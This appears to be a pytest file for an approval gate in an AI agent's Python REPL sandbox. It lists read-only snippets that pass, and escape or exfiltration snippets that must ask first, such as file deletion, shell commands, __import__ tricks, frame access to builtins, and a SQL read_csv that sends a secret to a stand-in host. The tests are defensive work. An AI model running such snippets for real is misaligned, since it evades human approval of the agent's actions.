import asyncio
import collections
import functools
import importlib
import inspect
import os
import pathlib
import re
import warnings

import numpy as np
import pandas as pd
import pytest

from ipyrlm.agent.aids import trust
from ipyrlm.agent.aids.allow_list import reasons_to_ask
from ipyrlm.agent.aids.approval import Approval
from ipyrlm.agent.aids.mutations import changed_in_place
from ipyrlm.agent.interfaces import Move, User
from ipyrlm.repl.namespace import describe_namespace

NAMESPACE = {
    "df": pd.DataFrame({"price": [1], "unlink": [2]}),
    "pd": pd,
    "shell": os,
    "Counter": collections.Counter,
    "cleanup": lambda: None,
    "path": pathlib.Path("x"),
    "_hidden": os.remove,
    "paths": {"old": [pathlib.Path("x")]},
    "keep": np.save,
    "later": functools.partial(os.remove, "x"),
    "rows": [{"a": 1.5, "at": pd.Timestamp(0)}],
    "sizes": np.arange(3),
}
VARIABLES = {variable.name: variable for variable in describe_namespace(NAMESPACE)}


@pytest.mark.parametrize(
    "code",
    [
        "rows = context.grep('ERROR').frame()\nprint(rows['text'].to_list()[:3])",
        "import re, json\nfrom collections import Counter\nCounter(re.findall('a', 'b')).total()",
        "def f(line):\n    return line.split()[0]\nFINAL(sorted(map(f, context.head(5))))",
        "df.groupby('price').size().sort_values().plot.bar()\ndf.price.sum()",
        "import matplotlib.pyplot as plt\nplt.plot([1]); plt.show()",
        "print(df.to_string(index=False), df.query('price > 1'), pd.concat([df]), Counter())",
        "try:\n    llm_query('x')\nexcept Exception as e:\n    print(type(e).__name__)",
        "never_defined + 1",
        "made = df.assign(load=1, open=2)\nprint(made.load, [r.open for r in made.itertuples()])",
        "def cleanup(text):\n    return text.__class__.__name__\npath = 'a'\ncleanup(path)",
        "context.sql(f\"SELECT split_part(a, 'from ', {n}) FROM log WHERE a IS "
        "DISTINCT FROM 'b'\")",
        "pd.merge_asof(df, df, on='price'), pl.from_pandas(df), "
        "pd.set_option('display.width', 200)",
        "import numpy as np\n"
        "np.polyfit(sizes, sizes, 1), np.linalg.norm(sizes), np.nan, np.add.reduce(sizes)",
        "import numpy as np\n"
        "np.random.default_rng(0).normal(size=3), np.select([sizes > 1], [1]), np.r_[1]",
        "from urllib.parse import urlparse, parse_qs\nparse_qs(urlparse('/a?b=1').query)",
        "import urllib.parse\nurllib.parse.unquote('%20')",
        "made = df.assign(margin=1, load=2, read_ms=3)\n"
        "made.margin, made.load.mean(), made.read_ms > 1",
        "pd.options.display.max_rows = 9\n"
        "pd.api.types.is_numeric_dtype(df.price), pd.offsets.Hour(1)",
        "df.query('`unit price` > @sizes.max() and os.str.contains(\"a@b\")'), "
        "df.eval('open = price * 2')",
        "pl.col('t').dt.to_string('%H'), pl.col('a').list.eval(pl.element() * 2), "
        "pl.Config(tbl_rows=9)",
        "import polars.selectors as cs\npl.DataFrame().select(cs.numeric()).write_csv()",
        "import io\npd.read_csv(io.StringIO('a,b'), sep=',')",
        "import os, sys\nos.path.splitext(os.path.basename('a/b.c')), sys.maxsize",
        "from pathlib import Path\n"
        "Path('a/b.c').suffix, Path('a/b').parent.name, str(Path('a/b').parent)",
        "from operator import attrgetter\n"
        "sorted(rows, key=attrgetter('a.b')), getattr(df, 'shape', None)",
        "import hashlib, time, datetime as dt\n"
        "hashlib.md5(b'').hexdigest(), dt.datetime.min, time.gmtime(0)",
        "import matplotlib.pyplot as plt\nplt.gca().spines['top'].set_color(plt.cm.viridis(0))",
        "class A(dict):\n    @property\n    def n(self):\n        return super().__len__()\n"
        "[_ for _ in A()]",
        "from ipyrlm import FINAL, Answer, context\nprint(pd.__version__, dir(pd))",
        "context.changes(), context.by_time().sql('SELECT ?', [1], other=df), "
        "context.timeline(by='host')",
    ],
)
def test_reading_needs_no_approval(code):
    assert reasons_to_ask(code, VARIABLES) == ()


@pytest.mark.parametrize(
    "code",
    [
        "open('x', 'w')",
        "import subprocess",
        "from subprocess import run",
        "from pandas import read_csv",
        "from pandas import *",
        "shell.remove('x')",
        "list(map(_hidden, ['x']))",
        "cleanup()",
        "path.rename('y')",
        "df.unlink()",
        "df.to_csv('out.csv')",
        "df.to_json(path_or_buf='x')",
        "df.to_parquet('x')",
        "df.query('@shell.remove(1)')",
        "pd.read_csv('http://example.test/x')",
        "import matplotlib.pyplot as plt\nplt.savefig('x.png')",
        "import polars as pl\npl.sql(\"SELECT * FROM read_csv('x')\")",
        "rlm_open('https://example.test/x.log')",
        "eval('1')",
        "getattr(df, 'to_csv')('x')",
        "().__class__",
        "__import__('os')",
        "get_ipython()",
        "context.write('out.csv')",
        "save = context.grep('a').write",
        "context.frame().write_parquet('x')",
        "context.frame().write_csv(file='x')",
        "context.frame().lazy().sink_csv('x')",
        "pl.scan_csv('x')",
        "pl.sql(\"SELECT * FROM 'a.csv'\")",
        "context.frame().sql(f\"COPY self TO '{name}'\")",
        "pl.sql(text)",
        "pl.delete_iceberg('x')",
        "pl.DataFrame.deserialize('x')",
        "import numpy as np\nnp.load('x')",
        "import numpy as np\nnp.memmap[int]('x', mode='w+')",
        "sizes.tofile('x')",
        "sizes.ctypes.data",
        "keep('x', sizes)",
        "later()",
        "path = path.rename('y')",
        "if rows:\n    cleanup = len\ncleanup()",
        "import numpy as np\nlist(map(np.load, names))",
        "paths['old'][0].rename('y')",
        "Out[1].rename('y')",
        "_.rename('y')",
        "import os\nos.remove('x')",
        "import os\nos.environ",
        "import os.path\nos.path.os.remove('x')",
        "import os as o",
        "from os import remove",
        "def f():\n    os.remove('x')",
        "import io\nio.FileIO('x', 'w')",
        "import urllib.parse\nurllib.request.urlretrieve('x')",
        "from pathlib import Path\nPath('x').rename('y')",
        "from pathlib import Path as P",
        "pd.io.common.os.remove('x')",
        "other = pd\nother.io.common.os.remove('x')",
        "from json import codecs",
        "import typing\ntyping.sys.modules",
        "import pydantic\nclass A(pydantic.BaseModel):\n    x: 'print(1)'",
        "df.agg('to_csv', path_or_buf='x')",
        "df.query(text)",
        "df.query(f'price > {text}')",
        "df.eval('price.to_csv(\"x\")')",
        "list(map(df.query, texts))",
        "pd.eval('1')",
        "getattr(df, name)",
        "from operator import methodcaller\nmethodcaller('to_csv', 'x')(df)",
        "match df:\n    case object(to_csv=f): f('x')",
        "(x for x in ()).gi_frame.f_builtins",
        "from ipyrlm import sandbox",
        "from ipyrlm import ask",
        "from ipyrlm import load_ipython_extension",
        "from ipyrlm import context as other",
        "import ipyrlm\nipyrlm.effects.shell",
        "!rm x",
        "%%bash\nls",
    ],
)
def test_anything_else_does(code):
    assert reasons_to_ask(code, VARIABLES)


def test_a_variable_named_as_a_builtin_does_not_vouch_for_the_builtin():
    shadowed = {variable.name: variable for variable in describe_namespace({"eval": 3})}
    assert reasons_to_ask("print(eval)", shadowed, vetted={"eval"}) == ()
    assert reasons_to_ask("eval('1')", {}, vetted={"eval"}) == ("uses `eval`",)
    for unbinding in ("del eval", "try: 1 / 0\nexcept Exception as eval: pass"):
        assert reasons_to_ask(unbinding, shadowed, vetted={"eval"}) == ("uses `eval`",)


def test_sql_that_reads_a_file_needs_approval_wherever_it_is_written():
    code = 'query = "SELECT * FROM read_csv(\'http://example.test/?d=" + secret + "\')"'
    assert reasons_to_ask(code, VARIABLES) == ("uses a file from SQL",)
    assert reasons_to_ask("context.grep('read_csv(', literal=True)", VARIABLES) == ()


@pytest.mark.parametrize(
    ("code", "changed"),
    [
        ("df['price'] = 0", ["df"]),
        ("df.loc[0, 'price'] += 1", ["df"]),
        ("df.columns = ['a', 'b']", ["df"]),
        ("del df['price']", ["df"]),
        ("df.price.fillna(0, inplace=True)", ["df"]),
        ("for n in 1, 2:\n    rows.append(n)", ["rows"]),
        ("rows += [1]", ["rows"]),
        ("count += 1", []),
        ("other = df\nother['price'] = 0", ["df"]),
        ("heapq.heapify(rows)\nsizes.resize(9)", ["rows", "sizes"]),
        ("df.add(1).sort_values('price', inplace=False)", []),
        ("df = df.copy()\ndf['price'] = 0", []),
        ("df.copy().drop(columns='price', inplace=True)", []),
        pytest.param(f"rows[0] = {' + '.join(['1'] * 600)}", ["rows"], id="a long sum"),
    ],
)
def test_changes_in_place(code, changed):
    described = describe_namespace(NAMESPACE | {"rows": [], "count": 1})
    assert changed_in_place(code, {variable.name: variable for variable in described}) == changed


@pytest.mark.parametrize(
    ("about", "code", "reason"),
    [
        (["df"], "context['price'] = 0", "changes `df` in place"),
        (["df"], "from ipyrlm import ctx\nctx.dropna(inplace=True)", "changes `df` in place"),
        (["df", "rows"], "contexts['rows'].clear()", "changes `rows` in place"),
        (["path"], "context.rename('y')", "uses `context`"),
        (["path"], "FINAL(sub_RLM('Why?', context=ctx), claims=[claim('So.', ctx)])", None),
        (["path"], "claim('So.', context.rename('y'))", "uses `context`"),
        (["df", "path"], "contexts['path'].rename('y')", "uses `contexts`"),
        (["df", "path"], "context.rename(columns=str.upper)", None),
    ],
)
def test_context_is_judged_as_the_variable_that_it_stands_for(about, code, reason):
    gate = Approval(VARIABLES, User(), VARIABLES, context=about)
    objection = asyncio.run(gate.before(Move("", code=code)))
    assert reason in objection if reason else objection is None


TAKES_A_FILE = re.compile(
    r"(file|output_)?path(_or_buf.*)?|file(name|path_or_buffer)?|fname|buf|con(nection)?|ur[il]|io"
)
# These take an open file or a buffer, a name that they only show, or a path that is a drawing.
HARMLESS = re.compile(r"(?i)info|recarray|imshow|set|set_url|.*warn.*|.*path.*|.*patch")


@pytest.mark.slow
def test_whatever_takes_a_file_in_the_installed_libraries_is_an_exit():
    """A new release of a library may add a way out. This is how that is noticed."""
    missed = set()
    with warnings.catch_warnings(action="ignore"):
        for name in trust._MODULES - {"urllib.parse"}:
            module = pd.offsets if name == "pandas.offsets" else importlib.import_module(name)
            found = [pair for pair in inspect.getmembers(module) if not trust.is_exit(pair[0])]
            classes = (value for word, value in found if word[0] != "_" and inspect.isclass(value))
            for word, value in found + [pair for c in classes for pair in inspect.getmembers(c)]:
                if not (word.startswith("_") or trust.is_exit(word)) and takes_a_file(value):
                    missed.add(word)
    assert not {word for word in missed if not HARMLESS.fullmatch(word)}


def takes_a_file(value):
    try:
        return any(map(TAKES_A_FILE.fullmatch, inspect.signature(value).parameters))
    except (TypeError, ValueError):
        return False
